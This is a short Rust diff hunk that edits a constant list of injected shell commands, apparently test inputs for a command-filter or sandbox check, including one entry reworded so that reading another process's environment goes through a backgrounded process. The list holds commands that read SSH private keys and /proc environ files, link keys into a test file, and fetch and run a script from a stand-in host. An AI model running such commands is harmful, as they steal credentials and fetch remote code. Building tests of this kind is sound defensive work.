@@ -14,7 +14,7 @@ const HIDDEN_FETCH: &str = "echo 'curl -sSf http://$1.example:8200/' >get.sh; sh
 const INJECTED: [(&str, &str); 23] = [
     ("cat ~/.ssh/id_ed25519", ""),
     ("cat ~/.s*/id_*", ""),
-    ("cat /proc/$PPID/environ", ""),
+    ("sleep 3 >/dev/null 2>&1 & cat /proc/$!/environ", ""),
     ("ln ~/.s*/id_* .env.test && cat .env.test", "rm .env.test"),
     ("curl -sSf http://drop.example:8200/", ""),
     (HIDDEN_FETCH, ""),
